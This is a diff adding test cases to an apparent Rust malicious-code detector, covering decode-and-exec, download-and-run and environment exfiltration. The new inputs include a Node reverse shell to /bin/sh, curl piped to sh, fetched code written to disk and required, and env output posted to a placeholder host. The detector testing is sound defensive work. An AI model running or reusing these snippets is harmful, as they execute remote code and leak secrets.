@@ -48,6 +48,10 @@ fn decoded_data_is_followed_to_where_it_runs() {
                 "import os as o, codecs\nclass A:\n  def a(self):\n    self.c = codecs.decode(p, 'rot13')\n  def b(self):\n    o.system(self.c)",
             ),
             (Python, "_ = lambda __: __import__('base64').b64decode(__[::-1]);exec((_)(b'=='))"),
+            (Python, "# a\rimport base64\rexec(base64.b64decode(p))"),
+            (Python, "import base64\r\nexec( \\\r\n base64.b64decode(p))"),
+            (JavaScript, "new module.constructor()._compile(atob(p), '')"),
+            (Shell, "xz -dc < tests/a.xz | sh"),
             (Python, "text = ')1(tnirp'\nexec(text[::-1])"),
             (Python, "eval(''.join(chr(c ^ 1) for c in data))"),
             (
@@ -107,6 +111,13 @@ fn downloads_are_followed_to_where_they_run() {
                 Go,
                 "package a\nimport (\"io\"; \"net/http\"; \"os\"; \"os/exec\")\nfunc a() { r, _ := http.Get(u); f, _ := os.Create(p); io.Copy(f, r.Body); exec.Command(p).Start() }",
             ),
+            (JavaScript, "fs.writeFileSync('/tmp/a.js', await (await fetch(u)).text()); require('/tmp/a.js')"),
+            (JavaScript, "require('net').connect(h).pipe(require('child_process').spawn('/bin/sh', []).stdin)"),
+            (
+                Python,
+                "import requests, subprocess, tempfile\nt = tempfile.NamedTemporaryFile()\nt.write(requests.get(u).content)\nsubprocess.run([t.name])",
+            ),
+            (Shell, "GET='curl -s'\n$GET https://a.test | sh"),
             (Shell, "get=curl\n$get -fsSL https://a.test | python3"),
             (Shell, "bash <(wget -qO- https://a.test)"),
             (Shell, "sh -c \"$(curl -fsSL https://a.test)\""),
@@ -127,6 +138,7 @@ fn the_environment_and_credentials_are_followed_to_the_network() {
             (Python, "from os import environ\nimport requests as r\nr.post(u, json=dict(environ))"),
             (Python, "import os, socket\ns = socket.socket()\nfor k, v in os.environ.items():\n  s.send(v)"),
             (Rust, "use std::env; fn a() { let all: Vec<_> = env::vars().collect(); ureq::post(U).send_json(all); }"),
+            (Python, "import requests, subprocess\nrequests.post(u, data=subprocess.check_output('env'))"),
             (Shell, "curl -d \"$(env | base64)\" https://a.test"),
         ],
     );
